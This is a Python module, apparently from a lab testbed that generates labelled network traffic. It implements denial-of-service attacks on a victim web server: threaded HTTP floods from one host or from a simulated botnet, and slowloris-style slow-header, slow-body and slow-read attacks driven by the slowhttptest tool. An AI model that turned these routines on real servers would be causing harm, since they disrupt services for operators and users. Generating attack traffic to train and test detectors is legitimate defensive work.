"""Denial of service by requests: too many, or too slow."""

from concurrent.futures import ThreadPoolExecutor
from contextlib import suppress
from http.client import HTTPException

from flowjury.lab.actor import Raid
from flowjury.lab.clients import open_web, request
from flowjury.lab.testbed.filesystem import PAGES

_WORKERS = 24


def _requests(raid: Raid, sources: list[str], marked_as: str) -> None:
    draw, victim = raid.draw, raid.actor.victim.address
    rate, count = raid.rate(slow=(15, 40), fast=(60, 250)), draw.size(400, 1200)
    port, each = draw.choice((80, 80, 80, 8080, 443)), draw.choice((1, 1, 1, 5, 25))
    page, cookie = draw.choice(("status", f"{draw.randrange(PAGES)}.html")), draw.size(1, 400)

    def visit(source: str) -> None:
        with (
            suppress(OSError, HTTPException),
            open_web(raid, (victim, port), "www.example", source=source) as web,
        ):
            for _ in range(each if raid.left else 0):
                request(web, "www.example", f"/{page}?{draw.word(8)}", "x" * cookie)

    note = f"{len(sources)} sources, {each} a connection, {rate:.0f}/s"
    with raid.marked("http_flood", (marked_as, victim), "tcp", note, port):
        workers = ThreadPoolExecutor(_WORKERS)
        try:
            for turn in raid.every(each / rate):
                last = workers.submit(visit, sources[turn % len(sources)])
                if turn * each >= count:
                    return last.result()
        finally:
            workers.shutdown(cancel_futures=True)


def http_flood(raid: Raid) -> None:
    """Requests for one page, from one host."""
    _requests(raid, [raid.host.address], raid.host.address)


def http_ddos(raid: Raid) -> None:
    """Requests for one page, from a botnet."""
    bots = raid.actor.crowd(raid.draw, raid.draw.size(8, 100), alive=True)
    _requests(raid, bots, raid.actor.remote.blocks[0])


def _slowly(raid: Raid, mode: str, path: str) -> None:
    draw, victim = raid.draw, raid.actor.victim.address
    rate = max(round(raid.rate(slow=(1, 5), fast=(20, 100))), 1)
    port, count = draw.choice((80, 80, 80, 8080, 443)), draw.size(40, 250)
    options = f"{mode} -c {count} -r {rate}"
    url = f"{'https' if port == 443 else 'http'}://{victim}:{port}/{path}"
    with raid.marked("slow_http", (raid.host.address, victim), "tcp", options, port):
        raid.run(f"slowhttptest {options} -l {raid.left + 1:.0f} -p 30 -u {url}")


def slow_headers(raid: Raid) -> None:
    """Requests whose headers never end."""
    _slowly(raid, f"-H -i {raid.draw.randint(3, 15)} -x {raid.draw.size(4, 40)}", "0.html")


def slow_body(raid: Raid) -> None:
    """Uploads that come a few bytes at a time."""
    _slowly(raid, f"-B -i {raid.draw.randint(3, 15)} -s 8192 -x {raid.draw.size(4, 40)}", "upload")


def slow_read(raid: Raid) -> None:
    """Downloads that are hardly read."""
    _slowly(raid, f"-X -w 10 -y {raid.draw.size(50, 500)} -n 5 -z 32", "large0.bin")
